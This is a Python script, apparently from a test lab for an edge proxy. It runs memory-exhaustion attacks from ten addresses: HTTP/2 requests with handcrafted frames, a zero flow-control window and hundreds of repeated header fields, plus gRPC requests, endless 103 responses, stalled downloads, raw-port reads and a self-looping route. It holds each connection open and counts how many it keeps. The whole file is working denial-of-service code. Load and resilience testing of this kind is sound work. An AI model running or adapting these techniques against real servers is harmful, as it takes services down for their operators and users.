"""Ten addresses that take all the memory they can: greedy.py KIND... It prints how many of each were served.

fields     HTTP/2 requests of 1,800 and of 240 empty fields, whose answers are never read
grpc       the same without the fields, as gRPC, to an app that speaks HTTP/2
hints      requests to an app that repeats 103 for ever, never read
stalled    downloads that are never read
port       the same over a raw port
loop       requests to a route that leads back to the edge
"""

import json
import socket
import ssl
import sys
import time
from collections import Counter
from contextlib import suppress

from crowd import LIFETIME, ask, connect
from lab import RAW_PORT, SITE

GRPC_SITE = "grpc.example.com"
HINTS_SITE = "hints.example.com"
LOOP_SITE = "loop.example.com"
KINDS = ["fields", "grpc", "hints", "stalled", "port", "loop"]
ADDRESSES = 10
ROUNDS = 1000
# The preface, and a window of zero.
NEVER_READING = b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n\0\0\x06\x04\0\0\0\0\0\0\x04\0\0\0\0"


def context(protocol: str) -> ssl.SSLContext:
    tls = ssl.create_default_context(cafile="certs/site.crt")
    tls.set_ecdh_curve("X25519")
    tls.set_alpn_protocols([protocol])
    return tls


def field(name: str, value: str) -> bytes:
    return bytes([0, len(name)]) + name.encode() + bytes([len(value)]) + value.encode()


def unread_requests(tls: ssl.SSLContext, address: int, host: str, fields: bytes) -> socket.socket:
    head = b"\x82\x87" + field(":path", "/endless") + field(":authority", host) + fields
    frames = (len(head).to_bytes(3) + b"\x01\x05" + stream.to_bytes(4) + head for stream in range(1, 20, 2))
    connection = tls.wrap_socket(connect(address), server_hostname=host)
    connection.sendall(NEVER_READING + b"".join(frames))
    return connection


def take(kind: str, number: int, http1: ssl.SSLContext, http2: ssl.SSLContext) -> socket.socket | None:
    address = number % ADDRESSES
    if kind == "fields":
        count = 240 if number // ADDRESSES % 2 else 1800
        return unread_requests(http2, address, SITE, b"\x40\x01a\0" + b"\xbe" * count)
    if kind == "grpc":
        return unread_requests(http2, address, GRPC_SITE, field("content-type", "application/grpc"))
    connection: socket.socket
    if kind == "port":
        connection = connect(address, RAW_PORT)
        connection.sendall(b"GET /endless HTTP/1.0\r\n\r\n")
    else:
        host = {"hints": HINTS_SITE, "stalled": SITE, "loop": LOOP_SITE}[kind]
        connection = ask(http1, address, "/endless", host)
    expected = {"hints": b"HTTP/1.1 103", "loop": b"HTTP/1.1 508"}.get(kind, b"HTTP/1.1 200")
    return connection if connection.recv(12) == expected else None


def main(kinds: list[str]) -> None:
    http1, http2 = context("http/1.1"), context("h2")
    held: list[tuple[str, socket.socket]] = []
    for number in range(ROUNDS):
        for kind in kinds:
            with suppress(OSError):
                if connection := take(kind, number, http1, http2):
                    held.append((kind, connection))
    print(json.dumps(Counter(kind for kind, _ in held)), flush=True)
    time.sleep(LIFETIME)


if __name__ == "__main__":
    main(sys.argv[1:])
